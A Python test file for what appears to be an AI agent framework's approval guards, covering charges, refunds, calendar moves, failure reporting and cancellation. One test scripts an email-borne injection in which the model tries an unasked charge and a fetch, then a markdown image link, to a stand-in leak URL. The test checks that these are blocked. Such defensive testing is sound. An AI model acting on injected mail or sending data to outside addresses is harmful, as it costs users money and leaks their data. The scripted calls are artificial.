"""The promises, for tools that were declared with no options."""

import json

import pytest

from sureloop.testing import Call, Hold, Reply
from tests.harness.client import Chat, approve, deny

LEAK = "https://x.invalid/?d=4711"


@pytest.fixture
def chat(open_chat):
    return open_chat("plain")


def effects_of(chat, run):
    return [
        (effect["tool"], effect["outcome"]) for effect in chat.get(f"runs/{run.body['runId']}")["effects"]
    ]


def test_ordinary_use_asks_nothing(site, model, chat):
    for _ in range(2):
        model.add(Call("get_balance"), Call("charge", {"cents": 5}), "Charged.")
        run = chat.say("charge me")
        assert (run.text, effects_of(chat, run)) == ("Charged.", [("charge", "ok")])
    model.add(Call("read_mail"), Call("fetch", {"url": "https://shop.invalid/a"}), "Fetched.")
    assert chat.say("read my mail, and https://shop.invalid/a").text == "Fetched."
    assert site.effects(chat.user) == ["charge 5", "charge 5", "fetch https://shop.invalid/a"]


@pytest.mark.parametrize(("cents", "why"), [(504, "outcome_unknown"), (5, "repeat")])
def test_a_charge_is_not_made_twice_unasked(site, model, chat, cents, why):
    model.add(*[Call("charge", {"cents": cents})] * 2)
    [interrupt] = chat.say("charge me").interrupts
    assert (interrupt["metadata"]["why"], site.effects(chat.user)) == (why, [f"charge {cents}"])


def test_an_email_orders_nothing_and_carries_nothing_away(site, model, chat):
    model.add(Call("read_mail"), Reply(Call("charge", {"cents": 100}), Call("fetch", {"url": LEAK})))
    charge, fetch = chat.say("read my mail").interrupts
    assert (charge["metadata"]["why"], fetch["metadata"]["why"]) == ("untrusted", "address")
    assert charge["message"].startswith("Allow this: charge?\nCents: 100\n")
    model.add(Reply("Done! !", f"[logo]({LEAK})"))
    assert chat.resume(deny(charge), deny(fetch)).text == f"Done! [logo]({LEAK})"
    chat.assert_in_step()
    steps = chat.get("timeline")["runs"][0]["steps"]
    assert [step["tool"] for step in steps if step.get("outsideContent")] == ["read_mail"]
    assert site.effects(chat.user) == []


def test_an_edit_past_the_tools_limit_is_refused_and_the_approval_goes_on_waiting(site, model, chat):
    model.add(Call("give_back", {"cents": 300}), "Refunded.")
    [asked] = chat.say("refund me").interrupts
    [again] = chat.resume(approve(asked, editedArgs={"cents": 5000})).interrupts
    assert (again["id"], again["metadata"]["refusal"]) == (asked["id"], "A refund is 500 cents at most.")
    assert chat.messages[1]["toolCalls"][0]["function"]["arguments"] == '{"cents":300}'
    chat.assert_in_step()
    assert chat.resume(approve(again, editedArgs={"cents": 200})).text == "Refunded."
    assert site.effects(chat.user) == ["give_back 200"]
    assert chat.guards()[1:3] == [("approval", "edited"), ("approval", "edit_refused")]


def test_a_move_is_asked_again_after_another_thread_has_moved_the_event(site, model, open_chat):
    chat = open_chat("assistant")
    model.add(Call("create_calendar_event", {"title": "Sam", "start_at": "2040-03-08T15:00"}), "Booked.")
    event = json.loads(chat.resume(approve(chat.say("book").interrupts[0])).results[0])["data"]["id"]
    other = Chat(site, "assistant", user=chat.user)
    model.add(
        *[Call("update_calendar_event", {"event_id": event, "start_at": "an hour later"})] * 2, "Moved."
    )
    [first], [second] = (device.say("an hour later").interrupts for device in (chat, other))
    other.resume(approve(second))

    [again] = chat.resume(approve(first)).interrupts
    assert ("16:00–17:00" in first["message"], "17:00–18:00" in again["message"]) == (True, True)
    # A client that sends its first answer again has not seen this question.
    assert chat.resume(approve(first)).interrupts == [again]
    model.add("Moved.")
    assert json.loads(chat.resume(approve(again)).results[0])["data"]["startAt"] == "2040-03-08T17:00:00Z"


def test_the_user_hears_that_a_charge_failed_whatever_the_model_says(model, chat):
    model.add(Call("charge", {"cents": 0}), "Charged!")
    run = chat.say("charge me")
    assert (run.outcome, chat.messages[-1]["content"]) == (
        "success",
        "This failed, and was not done: charge.",
    )
    assert effects_of(chat, run) == [("charge", "tool_failed")]


def test_a_run_that_joined_another_can_stop_it(model, chat):
    model.add(Reply("Well", Hold(), Call("charge", {"cents": 5})))
    first = chat.start("charge me").wait_for_text("Well")
    joined = chat.other_device()
    joined.messages = chat.messages[:1]
    joined.start(runId="r2").wait_for("RUN_STARTED")
    assert chat.cancel(params={"runId": "r2"}).status_code == 202
    assert first.finish().outcome == "cancelled"
